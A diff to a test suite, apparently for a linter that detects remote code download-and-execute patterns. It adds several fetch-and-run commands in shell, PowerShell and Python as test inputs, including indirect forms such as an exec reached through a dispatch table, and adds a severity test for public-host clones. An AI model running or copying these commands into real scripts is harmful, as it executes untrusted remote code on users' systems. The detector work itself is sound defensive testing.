@@ -22,6 +22,15 @@ describe('a download that runs', () => {
     ['sh', `curl -o /usr/local/bin/tool ${URL}\ntool --version`, 2],
     ['sh', `curl ${URL} | while read -r line; do eval "$line"; done`, 1],
     ['sh', `curl ${URL} | xargs -I{} sh -c '{}'`, 1],
+    ['sh', `curl -o a.jar ${URL}; java -jar a.jar`, 1],
+    ['sh', `git clone ${URL}.git\ncd a && ./install.sh`, 2],
+    ['sh', `cat > /tmp/b <<'END'\n${PIPE}\nEND\nsh /tmp/b`, 2],
+    ['ps1', `$w = New-Object Net.WebClient\n$w.DownloadFile("${URL}", "C:\\t\\a.exe")\n& "C:\\t\\a.exe"`, 3],
+    [
+      'py',
+      `import requests\ndef show(c): print(c)\ndef run(c): exec(c)\n{"a": show, "b": run}[mode](requests.get("${URL}").text)`,
+      3,
+    ],
     ['sh', `curl "$SETUP_URL" | sh`, 1],
     ['sh', `never_called() {\n  ${PIPE}\n}`, 2],
     ['sh', `# Example only, do not run\n${PIPE}`, 2],
@@ -171,6 +180,12 @@ describe('severity', () => {
   test('a well-known installer in one branch does not excuse the other', async () => {
     const code = `u=${URL}\nif false; then u=https://sh.rustup.rs; fi\ncurl $u | sh`;
     expect(await foundIn('sh', code)).toContain('error remote-code:3');
+  });
+
+  test('a clone from a public code host is a note', async () => {
+    expect(await foundIn('sh', 'git clone https://github.com/example/a\nsh a/install.sh')).toEqual([
+      'note remote-code:2',
+    ]);
   });
 
   test('an allowed host is a note', async () => {
